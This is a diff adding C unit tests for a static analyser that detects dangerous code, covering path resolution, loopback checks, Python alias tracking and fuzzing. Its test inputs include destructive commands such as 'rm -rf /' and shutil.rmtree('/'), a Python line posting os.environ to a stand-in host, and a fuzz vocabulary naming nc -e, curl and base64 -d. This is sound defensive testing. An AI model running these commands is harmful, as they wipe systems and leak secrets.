@@ -1,0 +1,178 @@
+/* The parts of the rules that need no sandbox. Nothing here is ever run as code. */
+#include "analysis/rules/places.h"
+#include "analysis/rules/python.h"
+#include "analysis/rules/script/script.h"
+#include "base/cleanup.h"
+#include "base/clock.h"
+#include "base/json.h"
+#include "base/text.h"
+#include "unit.h"
+
+static struct report report;
+static struct scan scan;
+
+static void begin(void)
+{
+    static const struct program program = {0};
+    report = (struct report){.deadline = NEVER};
+    scan_begin(&scan, &program, NULL, &report);
+}
+
+/* The gravest rule that was met, or "". */
+static const char *conclude(void)
+{
+    const char *gravest = report.count ? report.findings[0].rule->name : "";
+    struct opinion opinion;
+    scan_end(&scan);
+    report_conclude(&report, &opinion);
+    assert_true(utf8_is_valid(bytes_of(opinion.reason)));
+    assert_int_equal(json_array_size(opinion.findings) == 0, opinion.level == LEVEL_NONE);
+    json_decref(opinion.findings);
+    return gravest;
+}
+
+static const char *judge(enum language language, const char *code)
+{
+    begin();
+    if (language == LANGUAGE_PYTHON)
+        script_read(&scan, language, code);
+    else
+        scan_source(&scan, language, bytes_of(code));
+    return conclude();
+}
+
+TEST(paths_resolve_as_the_kernel_would)
+{
+    static const char *const cases[][2] = {
+        {"a/./b//c/", "/workspace/a/b/c"},
+        {"../../..", "/"},
+        {"/tmp/../etc", "/etc"},
+        {"/root/.ssh", "~/.ssh"},
+        {"/home/ann/a", "~/a"},
+        {"~ann/a", "~/a"},
+        {"~/..", "/home"},
+        {"/rooted", "/rooted"},
+        {HOLE "/..", HOLE "/.."},
+        {"/tmp/" HOLE "/../..", "/tmp/" HOLE},
+        {"", HOLE},
+    };
+    begin();
+    for (size_t i = 0; i < COUNT_OF(cases); i++)
+        assert_string_equal(resolve_path(&scan, cases[i][0]), cases[i][1]);
+    (void)conclude();
+}
+
+TEST(only_a_true_loopback_address_is_local)
+{
+    static const struct {
+        const char *address;
+        bool is_local;
+    } cases[] = {
+        {"http://localhost:8000/a", true},      {"http://127.0.0.1:" HOLE, true},
+        {"http://[::1]:80/", true},             {ITEM "::1" ITEM "80", true},
+        {"http://localhost@a.invalid/", false}, {"http://127.0.0.1.a.invalid/", false},
+        {"http://a.invalid/@localhost", false}, {"user@a.invalid:/localhost", false},
+    };
+    begin();
+    for (size_t i = 0; i < COUNT_OF(cases); i++)
+        assert_int_equal(is_loopback(address_host(&scan, cases[i].address)), cases[i].is_local);
+    (void)conclude();
+}
+
+TEST(python_tokens_alone_show_aliases_and_flows)
+{
+    static const char *const cases[][2] = {
+        {"from shutil import rmtree as r\nr('/e' 'tc')", "wipe-system"},
+        {"import os.path, requests as q\nq.post('http://a.invalid', json=os.environ)",
+         "send-environment"},
+        {"# shutil.rmtree('/')\n'''\nshutil.rmtree('/')'''", ""},
+    };
+    for (size_t i = 0; i < COUNT_OF(cases); i++)
+        assert_string_equal(judge(LANGUAGE_PYTHON, cases[i][0]), cases[i][1]);
+}
+
+#define NOTHING "[\"\", \"\", []]"
+#define REPLY(fact) "[\"whole\", [" fact "]]"
+
+TEST(a_parsers_reply_is_checked)
+{
+    static const char *const bad[] = {
+        "",
+        "{}",
+        "[\"fine\", []]",
+        "[\"whole\", 1]",
+        REPLY("[]"),
+        REPLY("[0, \"open\", false, " NOTHING ", " NOTHING "]"),
+        REPLY("[4294967297, \"open\", false, " NOTHING ", " NOTHING "]"),
+        REPLY("[1, \"open\", false, " NOTHING ", [\"\", 0, []]]"),
+        REPLY("[1, \"open\", false, " NOTHING ", [\"\", \"\", [-1]]]"),
+        REPLY("[1, \"open\", false, " NOTHING ", " NOTHING ", null]"),
+    };
+    begin();
+    for (size_t i = 0; i < COUNT_OF(bad); i++)
+        assert_int_equal(python_read_reply(&scan, bytes_of(bad[i])), PYTHON_BAD_REPLY);
+    const char *good =
+        REPLY("[7, \"shutil.rmtree\", false, " NOTHING ", " NOTHING ", [\"\", \"/\", []]]");
+    assert_int_equal(python_read_reply(&scan, bytes_of(good)), PYTHON_WHOLE);
+    assert_int_equal(report.findings[0].line, 7);
+    assert_string_equal(conclude(), "wipe-system");
+}
+
+TEST(a_grave_finding_is_not_crowded_out)
+{
+    auto_buffer struct buffer code = {0};
+    for (int i = 0; i < 1000; i++)
+        buffer_format(&code, "cat /opt/%d > /opt/copy\n", i);
+    buffer_add_text(&code, "rm -rf /");
+    assert_string_equal(judge(LANGUAGE_BASH, code.data), "wipe-system");
+}
+
+TEST(a_passed_deadline_makes_the_opinion_provisional)
+{
+    begin();
+    scan.deadline = now_us() - 1;
+    scan_source(&scan, LANGUAGE_BASH, bytes_of("echo"));
+    assert_true(report.provisional);
+    assert_string_equal(conclude(), "not-analysed");
+}
+
+/* Under the sanitizers, this is what finds a reader that steps past its tokens. */
+TEST(any_jumble_of_syntax_gets_an_opinion)
+{
+    /* "_" stands for a space. */
+    static const char vocabulary[] =
+        "( ) { } [ ] ( ) { } \" ' ` \\ \n _ _ _ ; ; , . = => $ ${ $( $' (( << <<E E < > >& | & * / "
+        "/* # #define_ R\" :: : ? + - 1 a a f f( \x01 \x02 \xff for while do done if fi case in "
+        "esac of function const import from as return async new fork() eval eval( system( sh_-c_ "
+        "rm_ curl_ find_ xargs_ tr_ printf_ %s base64_-d tar_ nc_ -e_ .split( .join( .map( "
+        "sprintf( fread( require( process.env";
+    struct bytes pieces[128];
+    size_t count = 0;
+    for (const char *rest = vocabulary; next_word(&rest, &pieces[count]);)
+        count++;
+    unsigned seed = 1;
+    for (int round = 0; round < 20000; round++) {
+        auto_buffer struct buffer code = {0};
+        for (int length = 1 + rand_r(&seed) % 30; length > 0; length--) {
+            struct bytes piece = pieces[(size_t)rand_r(&seed) % count];
+            buffer_add(&code, piece.data, piece.size);
+        }
+        for (char *gap = code.data; (gap = strchr(gap, '_'));)
+            *gap = ' ';
+        assert_string_not_equal(judge(round % LANGUAGE_COUNT, code.data), "send-credentials");
+    }
+}
+
+int main(void)
+{
+    const struct CMUnitTest tests[] = {
+        cmocka_unit_test(paths_resolve_as_the_kernel_would),
+        cmocka_unit_test(only_a_true_loopback_address_is_local),
+        cmocka_unit_test(python_tokens_alone_show_aliases_and_flows),
+        cmocka_unit_test(a_parsers_reply_is_checked),
+        cmocka_unit_test(a_grave_finding_is_not_crowded_out),
+        cmocka_unit_test(a_passed_deadline_makes_the_opinion_provisional),
+        cmocka_unit_test(any_jumble_of_syntax_gets_an_opinion),
+    };
+    return cmocka_run_group_tests(tests, NULL, NULL);
+}
